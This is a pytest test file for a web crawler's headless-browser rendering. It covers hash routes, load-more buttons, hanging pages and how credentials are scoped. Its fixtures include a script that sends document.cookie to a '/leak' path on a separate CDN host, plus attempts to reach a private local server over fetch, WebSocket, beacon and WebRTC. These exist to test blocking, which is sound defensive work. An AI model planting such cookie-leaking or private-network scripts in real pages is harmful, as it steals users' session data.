"""Pages that need JavaScript, in a real browser."""

import gzip
import json
import socket

import psutil
import pytest
from hypothesis import given
from hypothesis import strategies as st

from sites import Reply, article, by_path, cli, prose, redirect, searchable
from threshr.urls.harm.commands import is_command
from threshr.urls.normalise import Normaliser

NOTICE = "We're sorry but Handbook doesn't work properly without JavaScript enabled. Please enable it to continue."
FILL = "fetch('/api' + location.pathname).then(r => r.text()).then(t => document.querySelector('#app').innerHTML = t)"


@pytest.fixture(autouse=True)
def little_patience(monkeypatch):
    monkeypatch.setattr("threshr.rendering.tab.PATIENCE_SECONDS", 1.5)


def shell(script, body='<div id="app"></div>'):
    return f"<!doctype html><title>Farm</title><noscript>{NOTICE}</noscript>{body}<script>{script}</script>"


def filling(name, then=""):
    return shell(f"app.innerHTML = '<p>{prose(name)}</p>'; {then}")


def script(text):
    return Reply(text, headers={"Content-Type": "text/javascript"})


def texts(crawl):
    return by_path(crawl, "text", "pages")


def browsers():
    children = psutil.Process().children(recursive=True)
    return [one for one in children if "chrom" in one.name() and one.status() != psutil.STATUS_ZOMBIE]


def test_a_main_region_that_comes_by_script_is_rendered_stored_and_refreshed(serve, crawled, tmp_path, caplog):
    page = '<title>Farm</title><nav><a href="/">Home</a></nav><main id="app"></main><script src="/app.js"></script>'
    extras = '<img src="/photo.png"><video src="/film.mp4"></video><a href="/rye">Rye</a> <a href="/plain">Plain</a>'
    site = serve(
        dict.fromkeys(["/", "/rye"], Reply(page, headers={"ETag": '"1"'}))
        | {"/app.js": script(FILL), "/api/": f"<p>{prose('home')}</p>{extras}", "/api/rye": f"<p>{prose('rye')}</p>"}
        | {"/plain": article("plain") + "<script>document.body.append('Run by a browser')</script>"}
    )
    crawl = crawled(site, noise__mode="off")
    assert prose("rye") in texts(crawl)["/rye"]
    assert "Run by" not in texts(crawl)["/plain"]
    assert not {"/photo.png", "/film.mp4"} & set(site.paths)
    assert crawl.sql("select is_rendered from hosts") == [{"is_rendered": True}]
    assert not browsers()

    cli("export", "--dir", crawl.folder, "--format", "warc", "--output", tmp_path / "out.warc.gz")
    archive = gzip.decompress((tmp_path / "out.warc.gz").read_bytes()).decode()
    assert page in archive
    assert prose("rye") not in archive

    site.pages["/api/rye"] = f"<p>{prose('new rye')}</p>"
    site.log.clear()
    crawl.run(refetch=True)
    assert prose("new rye") in texts(crawl)["/rye"]
    assert site.paths.count("/app.js") == 1
    assert min(site.gaps) >= 0

    site.pages["/api/rye"] = Reply("Something went wrong", status=500)
    cli("refetch", site.url("/rye"), "--dir", crawl.folder, "--set", "fetch.tries=1")
    cli("reparse", "--dir", crawl.folder, "--set", "render.mode=never")
    assert prose("new rye") in texts(crawl)["/rye"]


def test_routes_are_pages_and_other_fragments_are_not(serve, crawled):
    links = '<a href="/#/oats">Oats</a> <a href="/#!/peas#top">Peas</a> <a href="#top">Top</a>'
    links += '<a href="#/logout">Out</a> <a href="/deep">Deep</a> <a href="/static">Static</a>'
    words = {"": prose(0), "#/oats": prose(1), "#!/peas": prose(2), "deep": prose(3)}
    app = shell(
        f"const words = {json.dumps(words)}[location.pathname.slice(1) + location.hash];"
        f"setTimeout(() => app.innerHTML = `<p>${{words}}</p>{links}`, 300)"
    )
    site = serve({"/": app, "/deep": Reply(app, status=404), "/static": article("static", "/static#/slide2")})
    crawl = crawled(site, noise__mode="off", fetch__delay=0.2)
    assert searchable(crawl) == {"/", "/#/oats", "/#!/peas", "/deep", "/static"}
    assert prose(2) in texts(crawl)["/#!/peas"]
    assert by_path(crawl, "reason")["/#/logout"] == "harmful_link"
    assert "#" not in "".join(site.paths)
    assert min(site.gaps) >= 0.2


def test_lists_are_extended_to_the_limit_and_nothing_else_is_pressed(serve, crawled):
    add = (
        "let n = 0; const add = () => n < LAST && list.insertAdjacentHTML('beforeend', `<li>Sheaf ${'x'.repeat(++n)}!`)"
    )
    others = (
        "<button onclick=fetch(`/pressed`)>Buy</button><form action=/sent id=f><button>Load more</button></form>"
        "<p>Every sheaf that was brought in from the lower field this year.</p>"
    )
    button = f"{add}; app.innerHTML = '<ul id=list></ul><button onclick=add()>Load more…</button>{others}'; f.submit()"
    tall = f"app.innerHTML = '<style>li, ul {{padding-top: 2000px}}</style><ul id=list></ul>{others}'"
    site = serve(
        {
            "/three": shell(button.replace("LAST", "3")),
            "/endless": shell(button.replace("LAST", "999")),
            "/scroll": shell(f"{add}; {tall}; onscroll = add".replace("LAST", "2")),
        }
    )
    crawl = crawled(*map(site.url, site.pages), render__max_loads=5, noise__mode="off", patterns__learn=False)
    assert {path: text.count("Sheaf") for path, text in texts(crawl).items()} == {
        "/three": 3,
        "/endless": 5,
        "/scroll": 2,
    }
    assert set(site.paths) == {"/robots.txt", *site.pages}
    assert [warning.partition(", e.g. ")[2] for warning in crawl.run().warnings] == [site.url("/endless")]


def test_a_page_that_hangs_or_fills_memory_or_loses_its_browser_costs_only_itself(serve, crawled):
    def kill(_):
        for process in browsers()[:1]:
            process.kill()
        return "done"

    site = serve(
        {
            "/1-endless": shell("for (;;);"),
            "/2-killed": filling("killed", "fetch('/kill')"),
            "/3-greedy": shell("const all = []; for (;;) all.push(new Uint8Array(2e7).fill(1))"),
            "/4-good": filling("good", "setInterval(() => app.title = Math.random(), 10)"),
            "/kill": kill,
        }
    )
    seeds = [site.url(path) for path in site.pages if path != "/kill"]
    crawl = crawled(*seeds, render__deadline=4, render__megabytes=400, fetch__tries=1)
    assert by_path(crawl, "reason") == {
        "/1-endless": "render_timeout",
        "/2-killed": "browser_crashed",
        "/3-greedy": "browser_crashed",
        "/4-good": None,
    }
    assert not browsers()


def test_scripts_reach_no_other_private_server(serve, crawled):
    with socket.create_server(("127.0.0.1", 0)) as tcp, socket.socket(type=socket.SOCK_DGRAM) as udp:
        udp.bind(("127.0.0.1", 0))
        other, stun = f"127.0.0.1:{tcp.getsockname()[1]}", f"127.0.0.1:{udp.getsockname()[1]}"
        tries = f"""
            fetch('http://{other}/fetch'); fetch('/hop'); new WebSocket('ws://{other}/socket');
            new EventSource('http://{other}/events'); navigator.sendBeacon('http://{other}/beacon');
            new Worker(URL.createObjectURL(new Blob(["fetch('http://{other}/w'); new WebSocket('ws://{other}/w')"])));
            app.insertAdjacentHTML('beforeend', `<iframe src="http://{other}/frame"></iframe>
                <link rel=preconnect href="http://{other}"><link rel=prefetch href="http://{other}/ahead">`);
            const peer = new RTCPeerConnection({{iceServers: [{{urls: 'stun:{stun}'}},
                {{urls: 'turn:{other}?transport=tcp', username: 'a', credential: 'b'}}]}});
            peer.createDataChannel('a'); peer.setLocalDescription(); window.open('http://{other}/popup');
            fetch('/hidden/data'); fetch('/logout'); fetch('/post', {{method: 'DELETE'}});
            setTimeout(() => {{ fetch('/last'); location = 'http://{other}/away' }}, 1000)"""
        robots = Reply("User-agent: *\nDisallow: /hidden/", headers={"Content-Type": "text/plain"})
        site = serve({"/": filling("home", tries), "/hop": redirect(f"http://{other}/hop"), "/robots.txt": robots})
        crawl = crawled(site)
        for server, receive in ((tcp, tcp.accept), (udp, lambda: udp.recv(100))):
            server.setblocking(False)
            with pytest.raises(BlockingIOError):
                receive()
    assert prose("home") in texts(crawl)["/"]
    assert set(site.paths) == {"/robots.txt", "/", "/hop", "/last"}


def test_with_credentials_a_script_may_only_get_unless_the_host_allows_more(serve, crawled, secret_variable):
    secret_variable("FARM_TOKEN", "sesame")
    library = script("fetch('/read'); fetch('/write', {method: 'PUT'}); fetch(`${CDN}/leak?${document.cookie}`)")
    robots = "User-agent: *\nDisallow: /no.js"
    cdn = serve({"/latest.js": redirect("/1.js", 302), "/1.js": library, "/robots.txt": robots})
    page = filling("home", f"CDN = '{cdn.origin}'")
    page += "".join(f'<script src="{cdn.url(path)}"></script>' for path in ("/latest.js", "/no.js"))
    pages = {"/": Reply(page, headers={"Set-Cookie": "session=a1b2c3d4e5f6a7b8c9"})}
    strict, lenient = serve(pages), serve(pages)
    settings = {f'hosts."{site.host}".bearer_env': "FARM_TOKEN" for site in (strict, lenient)}
    settings |= {f'hosts."{lenient.host}".script_methods': ["PUT"], "dask.scheduler": "local", "dask.workers": 1}
    settings |= {"fetch.allow_private": True}
    crawled(strict, lenient, settings=settings)
    assert strict.paths == ["/robots.txt", "/", "/read", "/", "/read"]  # the second time, as a stranger
    assert set(lenient.paths) == {*strict.paths, "/write"}
    assert [asked.headers.get("Authorization") for asked in strict.log] == [*["Bearer sesame"] * 3, None, None]
    assert set(cdn.paths) == {"/robots.txt", "/latest.js", "/1.js"}
    assert not any({"Authorization", "Cookie"} & asked.headers.keys() for asked in cdn.log)


def test_without_a_browser_the_crawl_goes_on_and_renders_later(serve, new_crawl, tmp_path):
    shadow = "app.appendChild(document.createElement('div')).attachShadow({mode: 'open'}).innerHTML = '<p>Shade</p>'"
    site = serve({"/": article("home", "/app"), "/app": Reply(filling("app", shadow), headers={"ETag": '"1"'})})
    crawl = new_crawl(site)
    for said in ("new problem: 1 of the URLs: needs a browser", "warning: 1 of the URLs: needs a browser"):
        done = cli("crawl", "--dir", crawl.folder, env={"PATH": "", "PLAYWRIGHT_BROWSERS_PATH": str(tmp_path)})
        assert said in done.stderr
        assert f"playwright install --with-deps chromium`, e.g. {site.url('/app')}" in done.stderr
    assert by_path(crawl, "reason") == {"/": None, "/app": "needs_browser"}
    assert "a browser renders them" in cli("crawl", "--dir", crawl.folder).stderr
    assert prose("app") in texts(crawl)["/app"]
    assert not crawl.status().problems
    [row] = crawl.sql(
        f"select rendered from '{crawl.folder}/segments/*/responses/*.parquet' where rendered is not null"
    )
    assert '<template shadowrootmode="open"><p>Shade</p></template>' in str(row["rendered"])


def test_the_mode_is_by_host_and_a_layout_that_gains_nothing_is_spared(serve, crawled, monkeypatch):
    monkeypatch.setattr("threshr.rendering.tab.PATIENCE_SECONDS", 0.3)
    never, always = serve({"/": filling("never")}), serve({"/": article("a") + "<script>fetch('/ran')</script>"})
    idle = serve({f"/{n}": shell("fetch('/ran' + location.pathname)") for n in range(5)})
    modes = {f'hosts."{never.host}".render': "never", f'hosts."{always.host}".render': "always"}
    crawl = crawled(never, always, *map(idle.url, idle.pages), settings=modes)
    assert crawl.sql(f"select reason from urls where host = '{never.host}'") == [{"reason": "needs_javascript"}]
    assert "/ran" in always.paths
    assert sum(path.startswith("/ran") for path in idle.paths) == 3  # the first, the second and the fourth


@given(st.text("#/!?=a %é", max_size=12))
def test_a_route_has_one_spelling_and_a_static_link_has_none(href):
    normalise = Normaliser()
    assert "#" not in (normalise.resolve("http://a.test/", href) or "")
    if url := normalise.resolve_route("http://a.test/", href):
        assert normalise(url) == url
        assert url.partition("#")[2][:1] in ("", "/", "!")
        assert not is_command(url)
